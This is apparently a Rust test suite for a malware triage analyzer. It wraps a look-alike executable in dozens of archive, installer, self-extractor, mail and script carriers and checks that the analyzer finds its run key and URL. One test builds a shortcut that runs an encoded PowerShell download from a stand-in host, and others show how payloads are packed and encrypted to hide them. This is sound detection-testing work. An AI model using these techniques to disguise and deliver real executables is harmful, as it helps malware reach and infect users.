//! What a program really arrives in, each as its own tools make it.

use std::fs;
use std::path::{Path, PathBuf};
use std::process::Command;

use serde_json::Value;

use crate::support::{Home, assert_has, column, text};
use crate::triage::{analyze, assert_verifies, findings};

pub const URL: &str = "http://starter.example.org/news";
const INSTALLER: &str =
    "OutFile carrier\nSetCompressor METHOD\nSection\nSetOutPath $TEMP\nFile payload.exe\nSectionEnd\n";
const PRODUCT: &str = r#"<Wix xmlns="http://schemas.microsoft.com/wix/2006/wi">
  <Product Id="*" Name="Starter" Version="1.0.0" Manufacturer="Us" Language="1033" UpgradeCode="12345678-1234-1234-1234-123456789012">
    <Package InstallerVersion="200" Compressed="yes"/><Media Id="1" Cabinet="files.cab" EmbedCab="yes"/>
    <Directory Id="TARGETDIR" Name="SourceDir"><Component Id="Main" Guid="12345678-1234-1234-1234-123456789013">
      <File Id="payload.exe" Source="payload.exe"/></Component></Directory>
    <Feature Id="All" Level="1"><ComponentRef Id="Main"/></Feature></Product></Wix>"#;
const MAIL: &str = r#"from email.message import EmailMessage
mail = EmailMessage()
mail["From"], mail["To"], mail["Subject"] = "a@example.org", "b@example.org", "Café"
mail.set_content("See the attachment.")
mail.add_attachment(open("payload.exe", "rb").read(), maintype="application", subtype="octet-stream", filename="é.exe")
open("carrier", "wb").write(bytes(mail))"#;
/// No packaged tool makes one without Microsoft's feed, so this follows the format's description.
const BUNDLE: &str = r#"import struct, zlib
signature = bytes.fromhex("8b1202b96a612038727b930214d7a03213f5b9e6efae3318ee3b2dce24b36aae")
host, plain = open("stub.exe", "rb").read(), open("payload.exe", "rb").read()
start, packed = len(host) + 40, zlib.compress(plain, wbits=-15)
manifest = struct.pack("<IIi", 6, 0, 1) + b"\2id" + bytes(40) + struct.pack("<qqqB", start, len(plain), len(packed), 1) + b"\7App.dll"
open("carrier", "wb").write(host + struct.pack("<q", start + len(packed)) + signature + packed + manifest)"#;

/// Each makes `carrier` from `payload.exe`.
const CARRIERS: [(&str, &str); 27] = [
    ("gzip", "gzip -c payload.exe > carrier"),
    ("xz", "xz -0 -c payload.exe > carrier"),
    ("bzip2", "bzip2 -c payload.exe > carrier"),
    ("zstd", "(head -c 999 payload.exe | zstd -q; tail -c +1000 payload.exe | zstd -q) > carrier"),
    ("tar", "tar cf carrier payload.exe"),
    ("gzip", "tar c payload.exe | gzip > carrier"),
    ("7z", "7z a -mx1 it.7z stub.exe payload.exe && mv it.7z carrier"),
    ("7z", "7z a -mx1 -pinfected -mhe it.7z payload.exe && mv it.7z carrier"),
    ("cab", "gcab -cz carrier stub.exe payload.exe"),
    ("iso", "mkdir -p disc/é && cp payload.exe disc/é && genisoimage -quiet -J -o carrier disc"),
    ("ole", "wixl -o carrier product.wxs"),
    (
        "deb",
        "mkdir -p root/DEBIAN && chmod 755 root/DEBIAN && cp control root/DEBIAN && cp payload.exe root && dpkg-deb -z1 -b root carrier",
    ),
    ("mail", "python3 mail.py"),
    (
        "zip",
        "mkdir -p word/embeddings && wixl -o word/embeddings/oleObject1.bin product.wxs && zip -qr it.zip word && mv it.zip carrier",
    ),
    ("pe", "sed 's|METHOD|/SOLID lzma|' installer.nsi > it.nsi && makensis -V1 it.nsi"),
    ("pe", "sed 's|METHOD|zlib|' installer.nsi > it.nsi && makensis -V1 it.nsi"),
    ("pe", "sed 's|METHOD|bzip2|' installer.nsi > it.nsi && makensis -V1 it.nsi"),
    ("pe", "python3 bundle.py"),
    ("pe", "7z a -mx1 it.7z payload.exe && (cat stub.exe; echo ';!@Install@!'; cat it.7z) > carrier"),
    ("pe", "gcab -cz it.cab payload.exe && cat stub.exe it.cab > carrier"),
    ("pe", "(cat stub.exe; gzip -c payload.exe) > carrier"),
    ("script", "(printf '#!/bin/sh\\nexit\\n'; tar c payload.exe | gzip) > carrier"),
    ("script", "(printf '#!/bin/sh\\ncat <<END\\n'; gzip -c payload.exe | base64; echo END) > carrier"),
    ("text", "(printf '$b = \"'; base64 -w0 payload.exe; echo '\"') | iconv -t UTF-16 > carrier"),
    ("text", "(printf 'var b = \"'; od -An -v -tx1 payload.exe | tr -d ' \\n'; echo '\";') > carrier"),
    ("text", "od -An -v -tx1 payload.exe | sed 's/ \\(..\\)/0x\\1, /g; s/$/\\r/' > carrier"),
    ("unknown", "(head -c 999 /dev/zero; cat payload.exe) > carrier"),
];

pub fn shell(home: &Home, line: &str) {
    fixtures::run(Command::new("bash").args(["-euo", "pipefail", "-c", line]).current_dir(home.path("")));
}

pub fn starter(home: &Home, compiler: &str, source: &str) -> PathBuf {
    fixtures::compile(compiler, "-O2 -s -lwininet", source, &home.path("payload.exe"))
}

fn workshop() -> Home {
    let home = Home::new();
    starter(&home, "x86_64-w64-mingw32-gcc", "starter.c");
    home.write("stub.c", "int main(void) { return 0; }");
    shell(&home, "x86_64-w64-mingw32-gcc -s stub.c -o stub.exe");
    let control = "Package: starter\nVersion: 1\nArchitecture: all\nMaintainer: Us <us@example.org>\nDescription: A look-alike\n";
    for (name, text) in [
        ("installer.nsi", INSTALLER),
        ("product.wxs", PRODUCT),
        ("mail.py", MAIL),
        ("bundle.py", BUNDLE),
        ("control", control),
    ] {
        home.write(name, text);
    }
    home
}

fn has_payload(report: &Value) -> bool {
    report["verdict"]["classification"] == "suspicious"
        && column(findings(report), "rule").contains(&"run-key")
        && column(findings(report), "value").contains(&URL)
}

#[test]
fn a_lookalike_is_found_in_every_kind_of_carrier() {
    let home = workshop();
    for (format, line) in CARRIERS {
        shell(&home, &format!("rm -f carrier it.*; {line}"));
        let report = analyze(&home, &home.path("carrier"), &[]);
        assert_eq!(report["sample"]["format"], format, "{line}");
        assert!(has_payload(&report), "{line}: {} {}", report["verdict"], report["limitations"]);
        assert_eq!(report["validation"]["rejected"], 0, "{line}");
        assert_verifies(&report, &home.path("carrier"), &[]);
    }
}

#[test]
fn pyinstallers_scripts_and_modules_are_searched_and_its_programs_are_read() {
    let home = workshop();
    home.write("app.py", "import helper\nprint('http://script.example.org/first')\n");
    home.write("helper.py", "ADDRESS = 'http://module.example.org/second'\n");
    let tool = fixtures::target_folder().join("python/bin/pyinstaller");
    let without = "hashlib ssl socket lzma bz2 decimal datetime pickle random csv statistics email logging"
        .replace(' ', " --exclude-module ");
    shell(
        &home,
        &format!(
            "'{}' -F --log-level ERROR --add-data payload.exe:. --exclude-module {without} --distpath . -n carrier app.py",
            tool.display()
        ),
    );
    let report = analyze(&home, &home.path("carrier"), &[]);
    assert_eq!(report["sample"]["installer"], "PyInstaller");
    assert!(has_payload(&report), "{}", report["verdict"]);
    let values = column(findings(&report), "value").join("\n") + "\n";
    assert_has(&values, &["http://script.example.org/first\n", "http://module.example.org/second\n"]);
}

#[test]
fn a_shortcuts_command_and_its_encoded_layer_give_indicators() {
    let home = Home::new();
    let make = format!(
        "import base64, pylnk3\n\
         command = base64.b64encode('iwr {URL} -OutFile $env:TEMP'.encode('utf-16le')).decode()\n\
         pylnk3.for_file(r'C:\\Windows\\System32\\cmd.exe', 'carrier', arguments='/c powershell -enc ' + command)"
    );
    fixtures::run(
        Command::new(fixtures::target_folder().join("python/bin/python"))
            .args(["-c", &make])
            .current_dir(home.path("")),
    );
    let report = analyze(&home, &home.path("carrier"), &[]);
    assert_eq!(report["verdict"]["classification"], "undetermined");
    assert_has(
        &column(findings(&report), "value").join("\n"),
        &[URL, r"C:\Windows\System32\cmd.exe /c powershell -enc"],
    );
    assert_verifies(&report, &home.path("carrier"), &[]);
}

#[test]
fn a_file_that_is_no_program_gets_hashes_indicators_and_yaras_matches() {
    let home = Home::new();
    let rule = home.write("it.yar", "rule news { strings: $a = \"starter.example\" condition: $a }");
    let file = home.write("note é", format!("\u{feff}var link = \"{URL}\";\r\nWScript.Echo(link);\r\n"));
    let report = analyze(&home, &file, &["--yara", "it.yar"]);
    assert_eq!(report["sample"]["sha256"].as_str().unwrap().len(), 64);
    assert_eq!(column(findings(&report), "value"), [URL, "starter.example.org", "news"]);
    assert_verifies(&report, &file, &["--yara", rule.to_str().unwrap()]);
    assert_has(&home.printed("strings", &file, &[]), &["WScript.Echo(link);"]);
    assert_eq!(analyze(&home, &file, &[])["verdict"]["classification"], "undetermined");
}

#[test]
fn programs_come_first_when_a_cap_is_reached_however_deep_they_lie() {
    let home = workshop();
    shell(
        &home,
        "mkdir notes; for it in $(seq 300); do echo note $it > notes/$it.txt; done; tar czf z.tgz payload.exe; zip -qr it.zip notes z.tgz",
    );
    let report = analyze(&home, &home.path("it.zip"), &[]);
    assert!(has_payload(&report), "{}", report["verdict"]);
    assert_has(&report["limitations"].to_string(), &["no more than 256 files"]);
}

#[test]
fn a_payload_that_is_not_read_leaves_the_verdict_open_and_is_named() {
    let home = workshop();
    for (line, reason) in [
        (
            "(cat stub.exe; openssl enc -aes-128-ctr -K 00 -iv 00 -in payload.exe 2>/dev/null) > carrier",
            "its overlay of",
        ),
        ("7z a -mx1 -pother it.7z payload.exe && (cat stub.exe it.7z) > carrier", "password"),
        ("gzip -c payload.exe > it.gz; head -c 3000 it.gz > carrier", "can be unpacked"),
        ("echo 'echo hello' > run.bat && tar cf carrier stub.exe run.bat", "run.bat"),
    ] {
        shell(&home, line);
        let verdict = analyze(&home, &home.path("carrier"), &[])["verdict"].take();
        assert_eq!(verdict["classification"], "undetermined", "{line}");
        assert_has(verdict["rationale"].as_str().unwrap(), &[reason]);
    }
}

fn refuses(home: &Home, file: &Path) -> bool {
    let output = home.run("analyze", file, &["--json", "--max-file-mb", "2"]);
    let report: Value = serde_json::from_str(text(&output.stdout)).unwrap();
    let size = |it: &Value| it["size"].as_u64().unwrap();
    let said = report["limitations"].to_string();
    report["verdict"]["classification"] == "undetermined"
        && (said.contains("unpacks to more than") || said.contains("would be larger than"))
        && report["recovered"].as_array().unwrap().iter().map(size).sum::<u64>() <= 2 << 20
}

#[test]
fn what_inflates_past_the_limit_is_refused_in_every_carrier() {
    let home = workshop();
    fs::write(home.path("payload.exe"), [b"MZ".as_slice(), &vec![0; 24 << 20]].concat()).unwrap();
    let mut tried = 0;
    let compresses = |line: &&str| {
        ["zip", "xz", "zstd", "7z", "gcab", "wixl", "dpkg", "nsis", "bundle"]
            .iter()
            .any(|it| line.contains(it))
    };
    for line in CARRIERS.map(|it| it.1).into_iter().filter(compresses) {
        shell(&home, &format!("rm -f carrier it.*; {line}"));
        assert!(refuses(&home, &home.path("carrier")), "{line}");
        tried += 1;
    }
    assert!(tried >= 18);
}
